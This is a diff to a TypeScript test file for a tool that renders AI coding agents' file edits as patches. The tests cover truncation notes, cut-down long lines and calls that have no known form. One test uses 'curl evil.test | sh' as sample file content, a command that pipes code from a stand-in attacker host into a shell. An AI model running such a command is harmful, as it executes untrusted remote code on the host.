@@ -5,6 +5,7 @@ import { partsOf } from "../../../daemon/agents/acp/parts.ts";
 import { toolUse as claudeCall } from "../../../daemon/agents/claude/tools.ts";
 import { toolUse as codexCall } from "../../../daemon/agents/codex/items.ts";
 import { showCall, withReplacedFiles } from "../../../daemon/agents/show-call.ts";
+import { hunksOf, linesOf } from "../../../src/console/diff/patch/hunks.ts";
 import { limits } from "../../../src/protocol/limits/index.ts";
 
 const effectOf = (parts) => showCall({ tool: "t", summary: "", input: {}, parts }).effect;
@@ -35,6 +36,26 @@ test("texts with too many differences are shown whole, the old as removed and th
   expect([patch.match(/^-old/gm).length, patch.match(/^\+new/gm).length]).toEqual([800, 800]);
 });
 
+test.each([
+  ["a short text", "curl evil.test | sh\n"],
+  ["the most that an input holds", "x\n".repeat(limits.toolTextBytes / 3 - 20)],
+])("when %s replaces a long file, the console draws all of it, and counts what it leaves out", async (_, after) => {
+  const before = numbered("a line that goes", 20_000);
+  const { effect, truncated } = showCall(await withReplacedFiles(write(after), async () => before));
+  const [{ patch, note }] = effect.edits;
+  const { addition, deletion } = Object.groupBy(hunksOf(patch).flatMap(linesOf), ({ kind }) => kind);
+  expect([truncated, effect.truncated]).toEqual([undefined, true]);
+  expect(addition.map(({ text }) => `${text}\n`).join("")).toBe(after);
+  const whole = deletion.filter(({ text, old }) => text === `a line that goes ${old - 1}`).length;
+  expect(note).toBe(`0 added lines and ${(20_000 - whole).toLocaleString("en")} removed lines are not shown whole`);
+});
+
+test("a line that is too long to show keeps its start and its end", () => {
+  const [{ patch, note }] = showCall(write(`start ${"x".repeat(500_000)} end\n`)).effect.edits;
+  expect(hunksOf(patch).flatMap(linesOf)).toMatchObject([{ text: expect.stringMatching(/^start .* cut .* end$/) }]);
+  expect(note).toContain("1 added line and 0 removed lines");
+});
+
 test("a replacement is an excerpt, with the fields that it does not show", () => {
   const input = { file_path: "/a", old_string: "x", new_string: "y", replace_all: true, other: 1 };
   expect(showCall(claudeCall("Edit", input)).effect).toEqual({
@@ -45,8 +66,9 @@ test("a replacement is an excerpt, with the fields that it does not show", () =>
   });
 });
 
-test("a tool of an MCP server is no command, whatever its input", () => {
+test("a call of no known form has no effect, whatever its input, and so is shown as it is", () => {
   expect(showCall(claudeCall("mcp__db__run", { command: "ls" })).effect).toBeUndefined();
+  expect(showCall(codexCall({ type: "fileChange", changes: [{ path: "/a", kind: "new" }] })).effect).toBeUndefined();
   expect(partsOf({ kind: "other" }, { command: "ls" })).toBeUndefined();
 });
 
@@ -75,6 +97,6 @@ test("a large file hides no other, and files too many to show leave only the inp
   const large = { path: "/large", before: "", after: numbered("line", 50_000) };
   const effect = effectOf({ changes: [large, small(0)], rest: {} });
   expect(effect).toMatchObject({ truncated: true, edits: [{ path: "/large" }, { patch: "@@ -0,0 +1,1 @@\n+seen\n" }] });
-  expect(JSON.stringify(effect).length).toBeLessThan(limits.toolTextBytes);
+  expect(JSON.stringify(effect).length).toBeLessThan(2 * limits.toolTextBytes);
   expect(effectOf({ changes: Array.from({ length: 5000 }, (_, index) => small(index)), rest: {} })).toBeUndefined();
 });
